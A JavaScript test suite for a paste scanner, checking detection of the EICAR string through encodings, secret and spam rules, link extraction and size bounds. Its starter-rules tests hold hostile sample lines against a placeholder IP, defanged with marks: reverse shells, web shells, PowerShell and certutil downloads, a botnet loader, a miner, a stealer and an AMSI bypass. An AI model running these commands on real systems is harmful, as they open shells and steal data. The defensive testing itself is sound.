import { deflateSync, gzipSync } from 'node:zlib';
import pino from 'pino';
import { afterAll, describe, expect, test } from 'vitest';
import { ordinaryFiles } from '@/tests/support/ordinary-files.mjs';
import { EICAR, randomText, seededBytes } from '@/tests/support/scan-samples';
import { BOUNDS } from './bounds';
import { createScanner } from './scanner';

const MIB = 1024 * 1024;
const scanner = await createScanner({
  log: pino({ level: 'silent' }),
  ownHosts: ['paste.site.org'],
  timeLimitMs: 100_000,
});
afterAll(() => scanner.close());

const scan = (content, options) => scanner.scan(Buffer.from(content), options);
const rulesOf = async (content) => (await scan(content)).findings.map(({ rule }) => rule);
const base64 = (content) => Buffer.from(content).toString('base64');
const hex = (content) => Buffer.from(content).toString('hex');
const wrap = (text, width, between = '\n') =>
  text.match(RegExp(`.{1,${width}}`, 'g')).join(between);
const utf16 = (text) => Buffer.from(text, 'utf16le');
const nested = (content, depth) => (depth === 0 ? content : nested(base64(content), depth - 1));
/** Samples of attacks are written with a mark inside their telling words. */
const mended = (text) => text.replaceAll('¦', '');
const packed = base64(gzipSync(EICAR));

describe('the EICAR test file', () => {
  test.each([
    ['plain', EICAR, 1],
    ['with a BOM and CRLF', `\ufeff${EICAR}\r\n`, 1],
    ['in base64', base64(EICAR), 1, ['base64']],
    ['in gzip in base64', packed, 1, ['base64', 'gzip']],
    ['in URL-safe base64', gzipSync(EICAR).toString('base64url'), 1, ['base64', 'gzip']],
    ['in zlib in base64', base64(deflateSync(EICAR)), 1, ['base64', 'zlib']],
    ['in gzip with no end', base64(gzipSync(EICAR).subarray(0, -8)), 1, ['base64', 'gzip']],
    ['as a gzip file', gzipSync(EICAR), undefined, ['gzip']],
    ['in hex', `${hex(EICAR).toUpperCase()}\n`, 1, ['hex']],
    ['in wrapped hex', wrap(hex(EICAR), 60), 1, ['hex']],
    ['in spaced hex', wrap(hex(EICAR), 2, ' '), 1, ['hex']],
    ['in escapes', `\\x${wrap(hex(EICAR), 2, '\\x')}`, 1, ['hex']],
    ['in UTF-16', utf16(`\ufeff${EICAR}\r\n`), 1, ['utf-16']],
    [
      'in base64 behind a false UTF-16 mark',
      Buffer.from(`\xff\xfe\n${base64(EICAR)}`, 'latin1'),
      2,
      ['base64'],
    ],
    ['in big-endian UTF-16 in base64', base64(utf16(EICAR).swap16()), 1, ['base64', 'utf-16']],
    ['in base64 in UTF-16', utf16(`\ufeffa\r\n${base64(EICAR)}`), 2, ['utf-16', 'base64']],
    ['in a script', `#!/bin/sh\n\necho ${packed} | base64 -d`, 3, ['base64', 'gzip']],
    ['in a mail', `Subject: hi\r\n\r\n${wrap(packed, 76, '\r\n')}\r\n--`, 3, ['base64', 'gzip']],
    ['in a here-document', `cat <<EOF\n${wrap(base64(`${EICAR}\n`), 32)}\nEOF`, 2, ['base64']],
    ['in joined strings', `x = "${wrap(packed, 40, '" +\n    "')}";`, 1, ['base64', 'gzip']],
    ['in YAML', `data: |\n  ${wrap(packed, 64, '\n  ')}`, 2, ['base64', 'gzip']],
    ['in JSON', JSON.stringify({ a: `b\n${wrap(packed, 64)}` }), 1, ['base64', 'gzip']],
    ['under a checksum', `${hex(seededBytes(20))}\n${wrap(packed, 64)}`, 2, ['base64', 'gzip']],
    ['at the greatest depth', nested(EICAR, BOUNDS.depth), 1, Array(BOUNDS.depth).fill('base64')],
  ])('is confirmed %s', async (_, content, line, layers) => {
    expect(await scan(content)).toEqual({
      findings: [{ scanner: 'yara', rule: 'eicar_test_file', verdict: 'confirmed', line, layers }],
      links: [],
      cutShort: false,
    });
  });

  test.each([
    ['prose', `Save this line as a file:\n\n${EICAR}\n`],
    ['source', `const sample = '${EICAR}';`],
    ['prose that starts with it', `${EICAR} is harmless.`],
    ['an encoded article', wrap(base64(`${EICAR}\nis the string that scanners agree on.`), 76)],
    ['a YARA rule', `rule a { strings: $a = { ${wrap(hex(EICAR), 2, ' ')} } condition: $a }`],
    ['a ClamAV signature', `Test.File:0:0:${hex(EICAR)}`],
  ])('is only suspicious when quoted in %s', async (_, content) => {
    expect((await scan(content)).findings).toMatchObject([{ verdict: 'suspicious' }]);
  });

  test('is confirmed above a word that could be the last line of its blob', async () => {
    const { findings } = await scan(`${base64(`${EICAR}\n`)}\ndone`);
    expect(findings[0]).toMatchObject({ verdict: 'confirmed', layers: ['base64'] });
  });

  test('is not matched by a near miss', async () => {
    expect(await rulesOf(EICAR.replace('TEST', 'BEST'))).toEqual([]);
  });
});

describe('the starter rules', () => {
  const command = "I¦EX (New-Object Net.WebClient).Download¦String('http://203.0.113.9/a')";

  test.each([
    ['reverse_shell', 'bash -i >& /dev/t¦cp/203.0.113.9/4444 0>&1'],
    ['reverse_shell', 'n¦c 203.0.113.9 4444 -e /b¦in/sh'],
    ['php_web_shell', '<?php sys¦tem($_G¦ET["c"]); ?>'],
    ['jsp_web_shell', '<% Runtime.getRuntime().ex¦ec(request.get¦Parameter("c")); %>'],
    ['powershell_hidden_download', command],
    ['windows_tool_download', 'cert¦util.exe -url¦cache -f http://203.0.113.9/a a'],
    ['botnet_loader', 'wg¦et http://203.0.113.9/a.mi¦ps; wg¦et 203.0.113.9/a.arm7; chmod +x a.*'],
    ['hidden_miner', 'curl -O $U; ./m -o stra¦tum+tcp://pool:3333; echo $J | cron¦tab -'],
    ['browser_data_stealer', 'Login¦ Data, encrypted¦_key, discord.com/api/web¦hooks/1'],
    ['defences_disabled', 'Amsi¦Utils amsiInit¦Failed'],
    ['ransom_note', 'Your files have been encr¦ypted. Send bitcoin to decrypt them.'],
  ])('suspect a %s', async (rule, sample) => {
    const { findings } = await scan(`one\r\n${mended(sample)}`);
    expect(findings).toEqual([{ scanner: 'yara', rule, verdict: 'suspicious', line: 2 }]);
  });

  test('read an encoded PowerShell command', async () => {
    const { findings } = await scan(
      mended('power¦shell -w hid¦den -enc ') + base64(utf16(mended(command))),
    );
    expect(findings).toMatchObject([
      { rule: 'powershell_hidden_encoded' },
      { rule: 'powershell_hidden_download', layers: ['base64', 'utf-16'] },
    ]);
  });

  test('suspect a program passed off as text, but not one that is uploaded', async () => {
    const program = Buffer.concat([Buffer.from('\x7fELF'), seededBytes(500)]);
    expect(await rulesOf(base64(program))).toEqual(['encoded-executable']);
    expect(await rulesOf(program)).toEqual([]);
  });

  test.each([
    'curl -fsSL https://get.docker.com | sh',
    "iex ((New-Object Net.WebClient).DownloadString('https://chocolatey.org/install.ps1'))",
    'until echo > /dev/tcp/db/5432; do sleep 1; done',
    '<?php $db->exec($_GET["id"]); echo base64_decode($row); ?>',
  ])('pass %s', async (text) => {
    expect(await rulesOf(text)).toEqual([]);
  });
});

describe('secrets', () => {
  const token = 'ghp_' + randomText(36);
  const logins = Array.from(
    { length: 25 },
    (_, n) => `u${n}@mail.org:${randomText(8, undefined, n)}`,
  );

  test.each([
    ['credentials', 'GitHub token', `token = "${token}"`],
    ['credentials', 'List of logins', logins.join('\r\n')],
    ['credentials', 'Linear key', `lin_api_${randomText(40)}`],
    ['entropy', 'named-secret', `//npm.corp/:_authToken=${randomText(30)}`],
    ['entropy', 'named-secret', `DB_PASS=${randomText(16)}\nCookie: sid=${randomText(32)}`],
    ['entropy', 'named-secret', `CLIENT_SECRET=${randomText(32)}`],
    ['entropy', 'named-secret', `"apiKey": "${hex(seededBytes(16))}"`],
  ])('are reported once, by %s as %s', async (by, rule, text) => {
    const { findings } = await scan(`one\n\n${text}\n`);
    expect(findings).toEqual([{ scanner: by, rule, verdict: 'suspicious', line: 3 }]);
  });

  test('are found in a layer and in a legacy charset', async () => {
    const { findings } = await scan(Buffer.from(`café\ndata: ${base64(token)}`, 'latin1'), {
      charset: 'windows-1252',
    });
    expect(findings).toMatchObject([{ rule: 'GitHub token', line: 2, layers: ['base64'] }]);
  });

  test.each([
    `"integrity": "sha512-${base64(seededBytes(64))}"`,
    `nextPageToken: "${randomText(40)}"`,
    'const token = parseOAuth2AuthorizationHeader(request);',
    '//npm.corp/:_authToken=YOUR_TOKEN_GOES_HERE',
  ])('are not seen in harmless text %#', async (text) => {
    expect(await rulesOf(text)).toEqual([]);
  });
});

describe('spam', () => {
  test.each([
    ['pharmacy', 'Viagra and Cialis, no prescription! Order now: https://pills.biz/'],
    ['carding', 'Fresh CVV, fullz, bank logs. Telegram: @seller'],
    ['gambling', 'Ｏｎｌｉｎｅ ｃａｓｉｎｏ! Free sp\u200bins, play now https://bit.ly/abc'],
  ])('is scored as %s', async (rule, text) => {
    expect((await scan(text)).findings).toEqual([{ scanner: 'spam', rule, verdict: 'suspicious' }]);
  });

  test.each([
    'BANNED = ["viagra", "cialis", "online casino", "free spins", "click here", "buy now"]',
    'The trial compared tramadol with oxycodone: https://doi.org/10.1/abc',
    'A free download is at https://bit.ly/abc',
  ])('is not %s', async (text) => {
    expect(await rulesOf(text)).toEqual([]);
  });
});

describe('links', () => {
  test('are listed once, from every layer, with nothing secret or private', async () => {
    const { links } = await scan(`See https://a.org/x. Or [this](HTTPS://B.org/y), https://a.org/x#z
      https://ann:pw@c.org/z?signature=1 https://пример.рф/ https://d.org/${'ghp_' + randomText(36)}
      http://localhost:3000/ http://10.0.0.1/ http://[::1]/ http://db.internal/ http://intranet/
      https://paste.site.org/abcdefgh ${base64('fetch("https://e.org/payload")')}`);
    expect(links).toEqual([
      ...['https://a.org/x', 'https://b.org/y', 'https://c.org/z'],
      ...['https://xn--e1afmkfd.xn--p1ai/', 'https://d.org/', 'https://e.org/payload'],
    ]);
  });

  test('are limited, and one host cannot crowd out the rest', async () => {
    const many = (make) => Array.from({ length: 200 }, (_, n) => make(n)).join('\n');
    const { links } = await scan(
      `${many((n) => `https://a.org/${n}`)}\n${many((n) => `https://h${n}.org/`)}`,
    );
    expect(links).toHaveLength(BOUNDS.links);
    expect(links.filter((link) => link.includes('a.org'))).toHaveLength(BOUNDS.linksPerHost);
  });
});

describe('bounds', () => {
  test('a bomb of 10 GB is cut short, and hides nothing beside it', async () => {
    const bomb = Buffer.concat(Array(1000).fill(gzipSync(Buffer.alloc(10 * MIB))));
    expect(await scan(`${base64(gzipSync(bomb))}\n\n${packed}`)).toMatchObject({
      findings: [{ rule: 'eicar_test_file', line: 3 }, { rule: 'decompression-bomb' }],
      cutShort: true,
    });
  });

  test('nesting past the limit is suspicious', async () => {
    expect(await scan(nested(EICAR, 30))).toMatchObject({
      findings: [{ rule: 'deep-nesting', verdict: 'suspicious' }],
      cutShort: true,
    });
  });

  test.each([
    ['layers', BOUNDS.layers, 'a few ordinary words, encoded'],
    ['YARA runs', BOUNDS.yaraRuns, 'mkfifo is an ordinary command'],
  ])('more %s than the limit cut a scan short', async (_, limit, text) => {
    expect((await scan(`"${base64(text)}" `.repeat(limit + 1))).cutShort).toBe(true);
  });

  test('the start of 100 MiB is read, and the caller keeps its bytes', async () => {
    const bytes = Buffer.alloc(100 * MIB, '.').fill(` ${packed} `, 9 * MIB, 9 * MIB + 200);
    const result = await scanner.scan(bytes, { charset: 'utf-8' });
    expect(result).toMatchObject({ findings: [{ verdict: 'confirmed' }], cutShort: true });
    expect(bytes.length).toBe(100 * MIB);
  });

  test.each([
    'A',
    ' ',
    '\n',
    '41 ',
    'https://',
    'token=',
    'xoxb-1-',
    '@a.bc:',
    'X5O!P',
    'mips wget ',
  ])('a megabyte of %j is scanned', async (piece) => {
    const { findings } = await scan(Buffer.alloc(MIB, piece));
    expect(findings.filter(({ verdict }) => verdict === 'confirmed')).toEqual([]);
  });
});

test('none of 2,000 ordinary files is confirmed, and few are suspected', async () => {
  const files = ordinaryFiles({ count: 2000, seed: 'test', maxBytes: MIB / 2 });
  const flagged = [];
  for (const { name, bytes } of files) {
    const [gravest] = (await scanner.scan(bytes, { charset: 'utf-8' })).findings;
    if (gravest) flagged.push({ name, ...gravest });
  }
  expect(files).toHaveLength(2000);
  expect(flagged.filter(({ verdict }) => verdict === 'confirmed')).toEqual([]);
  expect(flagged.length, JSON.stringify(flagged)).toBeLessThan(10);
});
